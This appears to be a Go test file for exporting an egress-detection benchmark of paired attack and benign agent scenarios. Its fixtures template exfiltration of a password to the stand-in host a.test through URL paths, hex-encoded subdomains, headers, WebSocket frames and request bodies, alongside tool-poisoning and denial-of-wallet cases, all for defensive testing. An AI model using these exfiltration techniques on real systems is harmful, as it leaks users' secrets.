package export

import (
	"bytes"
	"fmt"
	"os"
	"path/filepath"
	"slices"
	"strings"
	"testing"

	"stockade.example/stockade/internal/bench/corpus"
	"stockade.example/stockade/internal/bench/validate"
	"stockade.example/stockade/internal/testkit"
)

func load(t *testing.T, dir string) []corpus.Case {
	t.Helper()
	c, err := corpus.Load(dir, corpus.Draw{Seed: 1, Variants: 1})
	if err != nil {
		t.Fatal(err)
	}
	return c.Cases
}

// reload writes a set, checks that it is valid, and reads it back.
func reload(t *testing.T, s *Set) []corpus.Case {
	t.Helper()
	dir := t.TempDir()
	if err := s.Write(dir); err != nil {
		t.Fatal(err)
	}
	report, err := validate.Paths([]string{dir})
	if err != nil {
		t.Fatal(err)
	}
	if report.Total() > 0 || report.Checked[validate.Case] != len(s.IDs) {
		t.Fatalf("of %d cases, %v were checked, with the faults %v", len(s.IDs), report.Checked, report.Faults)
	}
	return load(t, dir)
}

func TestBuiltinKeepsItsLabelsAndCanaries(t *testing.T) {
	drawn, err := corpus.Builtin(corpus.Draw{Seed: 5, Variants: 2})
	if err != nil {
		t.Fatal(err)
	}
	s := Convert(drawn.Cases)
	written, attacks := reload(t, s), 0
	for _, c := range drawn.Cases {
		at := slices.IndexFunc(written, func(w corpus.Case) bool { return w.ID == c.ID })
		if (at < 0) != (s.LeftOut[c.ID] != "") {
			t.Fatalf("%s is both written and left out, or neither", c.ID)
		} else if at < 0 {
			continue
		}
		w := written[at]
		if w.Attack != c.Attack || w.Toward != c.Toward || w.Transport != c.Transport || c.Attack && !validate.Carries(&c, w.Traffic()) {
			t.Errorf("%s lost its meaning", c.ID)
		}
		if c.Attack {
			attacks++
		}
	}
	if 2*attacks != len(written) || len(s.LeftOut) > len(written)/2 {
		t.Errorf("wrote %d cases, %d of them attacks, and left out %d", len(written), attacks, len(s.LeftOut))
	}
}

func TestImportedCasesComeBackTheSame(t *testing.T) {
	for _, version := range []string{"v1", "newer"} {
		cases := load(t, testkit.Shared(t, "data/egress-bench/"+version+"/cases"))
		s := Convert(cases)
		if len(s.LeftOut) > 0 {
			t.Fatalf("left out %v", s.LeftOut)
		}
		meaning := func(c corpus.Case) []byte {
			return corpus.JSON([]any{c.ID, c.Category, c.Attack, c.Warn, c.NameLeaks, c.Budget, c.Blocklist, c.Steps, c.Visits})
		}
		for i, again := range reload(t, s) {
			if !bytes.Equal(meaning(again), meaning(cases[i])) {
				t.Errorf("%s\nbecame\n%s", meaning(cases[i]), meaning(again))
			}
		}
	}
}

// scenario draws a pair whose slot x is a password in the attack.
func scenario(t *testing.T, keys string) []corpus.Case {
	t.Helper()
	dir := t.TempDir()
	text := `{version: 1, category: mine, scenarios: [{id: s, canary: "{{password}}", attack: {x: "{{password}}"}, benign: {x: milk}, ` + keys + `}]}`
	if err := os.WriteFile(filepath.Join(dir, "s.yaml"), []byte(text), 0o600); err != nil {
		t.Fatal(err)
	}
	return load(t, dir)
}

const (
	out, in = "toward: server, ", "toward: client, "
	proxied = "transport: http_proxy, "
	socket  = "transport: websocket, "
	save    = `{call: save, arguments: '{"text": "{{x}}"}'}`
	look    = `{call: look}`
	spend   = `{call: a, arguments: '{"subject_id": "{{password}}"}'}, {call: a, arguments: '{"subject_id": "{{x}}"}'}`
	get     = `{request: "GET https://a.test/{{x}}"}`
)

func TestWhatIsWritten(t *testing.T) {
	for keys, want := range map[string]string{ // the attack's category, tags and blocklist, and whether a lookup leaks it
		out + "steps: [" + look + "," + save + "]":                                                         "mcp_chain [mcp_chain] [] false",
		out + "budget: {calls: 1, each: subject_id}, steps: [" + spend + "]":                               "mcp_chain [denial_of_wallet mcp_chain] [] false",
		in + `steps: [{instructions: "{{x}}"}]`:                                                            "mcp_tool [mcp_tool_poison] [] false",
		in + `steps: [{tools: '[{"name": "a"}]'}, {tools: '[{"name": "{{x}}"}]'}]`:                         "mcp_drift [mcp_tool_poison] [] false",
		out + proxied + "blocklist: [a.test], steps: [" + get + "]":                                        "url [domain_blocklist url_dlp] [a.test] false",
		out + proxied + `steps: [{request: "GET https://{{x|hex}}.a.test/"}]`:                              "url [hostname_exfil url_dlp] [] true",
		out + proxied + `steps: [{request: "GET https://a.test/", headers: {A: "{{x}}"}}]`:                 "headers [header_dlp] [] false",
		in + proxied + `steps: [{request: "GET https://a.test/", returns: "{{x|gzip}}"}]`:                  "response_fetch [response_injection] [] false",
		out + socket + `steps: [{socket: "ws://a.test", send: [{opcode: binary, payload: "{{x|gzip}}"}]}]`: "websocket_dlp [websocket_dlp] [] false",
	} {
		s := Convert(scenario(t, keys))
		if len(s.LeftOut) > 0 {
			t.Errorf("%s: left out %v", keys, s.LeftOut)
		} else if c := reload(t, s)[0]; fmt.Sprint(c.Category, " ", c.Tags, c.Blocklist, c.NameLeaks) != want {
			t.Errorf("%s: wrote %+v, want %s", keys, c, want)
		}
	}
}

func TestWhatIsLeftOut(t *testing.T) {
	for keys, want := range map[string]string{
		out + "steps: [{server: other, call: look}," + save + "]":                                      "several MCP servers",
		out + "steps: [" + save + "," + look + "]":                                                     "its harm before its last step",
		out + "budget: {calls: 1}, steps: [" + look + "," + save + "]":                                 "a budget",
		out + "steps: [{tools: '[]'}," + save + "]":                                                    "tool lists",
		out + proxied + "steps: [" + get + "," + get + "]":                                             "several requests",
		out + proxied + "blocklist: [b.test], steps: [" + get + "]":                                    "a blocklist",
		out + proxied + "dns: [{name: a.test, answers: [10.0.0.1]}], steps: [" + get + "]":             "DNS answers",
		out + proxied + `steps: [{request: "GET http://a.test/", redirects: ["http://b.test/{{x}}"]}]`: "redirects",
		out + proxied + `steps: [{request: "PUT http://a.test/", body: "{{x|gzip}}"}]`:                 "bytes that are not text",
		in + proxied + `steps: [{request: "GET http://a.test/", reply_headers: {A: "{{x}}"}}]`:         "a status or headers",
		in + `steps: [{call: look, returns: "{{password}}"}]`:                                          "twins that differ only",
		out + socket + `steps: [{socket: "ws://a.test", send: [{opcode: ping, payload: "{{x}}"}]}]`:    "WebSocket pings",
		out + `transport: a2a, steps: [{request: "POST http://a.test/", body: '{"a": "{{x}}"}'}]`:      "a form of payload.jsonrpc_messages.jsonrpc",
	} {
		s := Convert(scenario(t, keys))
		if reason := s.LeftOut["s-attack"]; !strings.HasPrefix(string(reason), want) || s.LeftOut["s-benign"] != reason || len(s.files) > 0 {
			t.Errorf("%s: wrote %v and left out %v, want %q", keys, s.IDs, s.LeftOut, want)
		}
	}
}
